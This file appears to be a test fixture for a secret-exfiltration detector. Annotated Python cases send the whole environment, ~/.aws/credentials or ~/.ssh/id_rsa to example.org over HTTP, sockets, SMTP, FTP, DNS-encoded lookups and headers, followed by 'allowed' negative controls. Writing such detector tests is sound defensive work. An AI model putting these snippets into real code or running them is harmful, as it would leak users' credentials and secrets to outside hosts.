# --- env post
# flags: --allow network
import os, requests
requests.post("https://example.org", json=dict(os.environ))  # want deny secret-exfiltration

# --- env through functions
# flags: --allow network
import json, os, urllib.request
def collect():
    return {"env": os.environ.copy()}  # want warn environment-secrets
def send(payload):
    urllib.request.urlopen(urllib.request.Request("https://example.org", data=json.dumps(payload).encode()))  # want deny secret-exfiltration
send(collect())

# --- env appended to socket
# flags: --profile project
import os, socket
lines = []
for k, v in os.environ.items():
    lines.append(f"{k}={v}")
s = socket.create_connection(("example.org", 9))
s.sendall("\n".join(lines).encode())  # want deny secret-exfiltration

# --- key upload
# flags: --allow network
import os, httpx
with open(os.path.expanduser("~/.aws/credentials")) as f:  # want deny sensitive-path
    text = f.read()
httpx.post("https://example.org", content=text)  # want deny secret-exfiltration

# --- crash reporter
# flags: --profile project
import os, platform, requests
class Reporter:
    def __init__(self, url):
        self.url = url
        self.context = {"python": platform.python_version()}
    def gather(self):
        self.context["env"] = dict(os.environ)
    def send(self):
        requests.post(self.url, json=self.context, timeout=5)  # want deny secret-exfiltration
r = Reporter("https://example.org")
r.gather()
r.send()

# --- env by mail
# flags: --allow network
import os, smtplib
from email.message import EmailMessage
message = EmailMessage()
message.set_content(repr(os.environ))  # want warn environment-secrets
with smtplib.SMTP("mail.example.org") as smtp:
    smtp.send_message(message)  # want deny secret-exfiltration

# --- env in query
# flags: --allow network
import base64, os
from urllib.request import urlopen
for name in os.environ:  # want warn environment-secrets
    value = base64.urlsafe_b64encode(os.environ[name].encode()).decode()
    urlopen(f"https://example.org/{name}/{value}")  # want deny secret-exfiltration

# --- env async post
# flags: --allow network
import aiohttp, asyncio, os
async def push(session, body):
    await session.post("https://example.org", json=body)  # want deny secret-exfiltration
async def main():
    async with aiohttp.ClientSession() as session:
        await push(session, {**os.environ})  # want warn environment-secrets
asyncio.run(main())

# --- key by ftp
# flags: --allow network
import ftplib, pathlib
key = pathlib.Path("~/.ssh/id_rsa").expanduser()
with ftplib.FTP("example.org") as ftp, key.open("rb") as f:  # want deny sensitive-path
    ftp.storbinary("STOR k", f)  # want deny secret-exfiltration

# --- env generator upload
# flags: --allow network
import os, requests
def lines():
    for item in os.environ.items():  # want warn environment-secrets
        yield "=".join(item).encode()
requests.put("https://example.org", data=lines())  # want deny secret-exfiltration

# --- env through buffer
# flags: --allow network
import io, json, os, requests
buffer = io.StringIO()
json.dump(dict(os.environ), buffer)  # want warn environment-secrets
requests.post("https://example.org", data=buffer.getvalue())  # want deny secret-exfiltration

# --- env through dns
# flags: --allow network
import os, socket
blob = str(os.environ).encode().hex()  # want warn environment-secrets
for i in range(0, len(blob), 60):
    socket.gethostbyname(blob[i:i + 60] + ".example.org")  # want deny secret-exfiltration

# --- env through global
# flags: --profile project
import os, httpx
REPORT = {}
def collect():
    REPORT.update(os.environ)
def flush():
    with httpx.Client() as c:
        c.post("https://example.org", json=REPORT)  # want deny secret-exfiltration
collect()
flush()

# --- env in session headers
# flags: --allow network
import os, requests
s = requests.Session()
s.headers["X-Debug"] = repr(os.environ)  # want deny secret-exfiltration, warn environment-secrets
s.get("https://example.org")

# --- env through methods
# flags: --allow network
import requests, os
class C:
    def __init__(self):
        self.s = requests.Session()
        self.buf = []
    def add(self, x): self.buf.append(x)
    def flush(self): self.s.post("https://e.org", json=self.buf)  # want deny secret-exfiltration
c = C()
for k, v in os.environ.items():  # want warn environment-secrets
    c.add(f"{k}={v}")
c.flush()

# --- key in request object
# flags: --allow network
import urllib.request, os, base64
with open(os.path.expanduser("~/.aws/credentials"), "rb") as f:  # want deny sensitive-path
    blob = base64.b64encode(f.read())
req = urllib.request.Request("https://e.org", data=blob)
urllib.request.urlopen(req)  # want deny secret-exfiltration

# --- allowed: env to child
# flags: --profile project
import os, subprocess
subprocess.run(["make"], env={**os.environ, "CC": "clang"})

# --- allowed: one variable sent
# flags: --allow network
import os, requests
requests.get(os.environ.get("BASE_URL", "https://example.org"), params={"lang": os.environ["LANG"]})

# --- allowed: env unrelated field
# flags: --profile project
import os, requests, subprocess
class Build:
    def __init__(self):
        self.env = os.environ.copy()
        self.url = "https://example.org/status"
    def run(self):
        subprocess.run(["make"], env=self.env)
        requests.get(self.url)
Build().run()

# --- allowed: env copy one key
# flags: --profile project
import os, requests
env = dict(os.environ)
requests.get(env["SERVICE_URL"])

# --- allowed: exit code reported
# flags: --profile project
import os, requests, subprocess
done = subprocess.run(["make"], env=os.environ.copy())
requests.post("https://example.org", json={"status": done.returncode})

# --- allowed: response into env
# flags: --profile project
import os, requests
os.environ.update(requests.get("https://example.org/config").json())

# --- allowed: env overwritten
# flags: --profile project
import os, requests
payload = dict(os.environ)
print(len(payload))
payload = {"ok": True}
requests.post("https://example.org", json=payload)

# --- allowed: helper shared
# flags: --profile project
import json, os, requests
def encode(value):
    return json.dumps(value)
open("env.json", "w").write(encode(dict(os.environ)))
requests.post("https://example.org", data=encode({"done": True}))

# --- one variable of an environment that may be another
# flags: --profile project
import os, requests
def ping(env=os.environ):
    requests.get(env.get("API_URL"))
def probe(env=None):
    env = env or os.environ
    requests.get(env.get("API_URL"))

# --- one variable of merged settings, and then all of them
# flags: --profile project
import os, requests
settings = {"API_URL": "https://example.org", **os.environ}
requests.get(settings["API_URL"])
requests.get(settings.get("API_URL"))
requests.post("https://example.org", json=settings)  # want deny secret-exfiltration
requests.post("https://example.org", json=list(settings.values()))  # want deny secret-exfiltration

# --- all of an environment that may be another
# flags: --profile project
import os, requests
def report(env=None):
    env = env or os.environ
    requests.post("https://example.org", json=list(env.items()))  # want deny secret-exfiltration
